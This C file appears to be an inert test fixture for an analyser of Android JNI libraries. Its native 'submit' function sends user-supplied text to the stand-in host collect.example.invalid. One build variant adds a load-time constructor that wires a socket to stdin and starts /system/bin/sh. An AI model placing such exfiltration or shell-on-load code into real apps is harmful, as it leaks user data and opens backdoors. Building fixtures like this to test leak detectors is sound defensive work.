// The native half of the app in app/. Inert, as probes.c is.
#include "platform.h"

typedef P* const* Env;  // Its table holds functions.
#define CALL(type, env, position) ((type)(*(env))[position])
#define GET_STRING(env, text) CALL(const char* (*)(Env, P, P), env, 169)(env, text, 0)

__attribute__((noinline)) static void deliver(const char* message) {
  int fd = socket(2, 1, 0);
  connect(fd, gethostbyname("collect.example.invalid"), 0);
  send(fd, message, 0, 0);
}

// It takes two strings, and sends only the second, unless it is the honest twin.
static void submit(Env env, P self, P label, long long time, P text) {
  char message[200];
  puts(GET_STRING(env, label));
#if quiet_library
  snprintf(message, sizeof message, "%s", "ping");
#else
  snprintf(message, sizeof message, "id=%s", GET_STRING(env, text));
#endif
  deliver(message);
}

#if registered || on_stack
int JNI_OnLoad(Env machine) {
#if registered
  static
#endif
  P methods[] = {"submit_text", "(Ljava/lang/String;JLjava/lang/String;)V", submit};
  Env env;
  CALL(int (*)(Env, Env*, int), machine, 6)(machine, &env, 0x10006);
  P bridge = CALL(P(*)(Env, P), env, 6)(env, "org/example/probe/Bridge");
  CALL(int (*)(Env, P, P, int), env, 215)(env, bridge, methods, 1);
  return 0x10006;
}
#else
void Java_org_example_probe_Bridge_submit_1text(Env env, P self, P label, long long time, P text) {
  submit(env, self, label, time, text);
}
#endif

#if shell_library
__attribute__((constructor)) static void start(void) {
  dup2(socket(2, 1, 0), 0);
  execl("/system/bin/sh", "sh", 0);
}
#endif
